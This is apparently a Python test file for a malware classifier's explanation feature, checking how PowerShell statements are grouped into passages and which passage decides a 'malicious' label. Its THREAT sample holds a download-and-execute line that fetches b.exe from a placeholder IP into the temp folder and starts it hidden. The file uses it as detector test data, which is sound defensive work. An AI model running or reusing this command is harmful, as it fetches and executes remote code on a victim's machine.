from tests.support import CRADLE
from whyflag.explain.methods.consensus.passages import Passages
from whyflag.text.tokenizers import newest_tokenizer, tokenize

GAP = "Get-Date | Out-Null\n" * 8
THREAT = f"""{CRADLE}
(New-Object Net.WebClient).DownloadFile('http://192.0.2.7/b.exe', "$env:TEMP\\b.exe")
Start-Process -WindowStyle Hidden "$env:TEMP\\b.exe"
"""


def passages_of(text, words, limit):
    tokens = tokenize(text, newest_tokenizer("powershell"))
    passages, starts = Passages(text, tokens, limit), tokens.starts.tolist()
    taken = [passages.add(starts.index(text.index(each)), 1.0) for each in words]
    return taken, sorted({text[slice(*each.passage)] for each in passages.picks})


def test_near_statements_join_and_so_need_no_room():
    text = f"Get-Item a\nGet-Date\nRemove-Item b\n{GAP}Stop-Process c"
    assert passages_of(text, ["Get-Item", "Remove-Item", "Stop-Process"], limit=1) == (
        [True, True, False],
        ["Get-Item a\nGet-Date\nRemove-Item b"],
    )


def test_far_statements_stay_apart():
    text = f"Get-Item a\n{GAP}Stop-Process c"
    assert passages_of(text, ["Get-Item", "Stop-Process"], limit=2)[1] == ["Get-Item a", "Stop-Process c"]


def test_where_a_phrase_cannot_change_the_label_a_passage_does(powershell):
    answer = powershell.explain(f"{GAP}{THREAT}{GAP}", top_k=1)
    assert answer.label == "malicious" and answer.evidence.score_without_spans < answer.threshold
    assert [("\n" in each.text, "Get-Date" in each.text) for each in answer.spans] == [(True, False)]
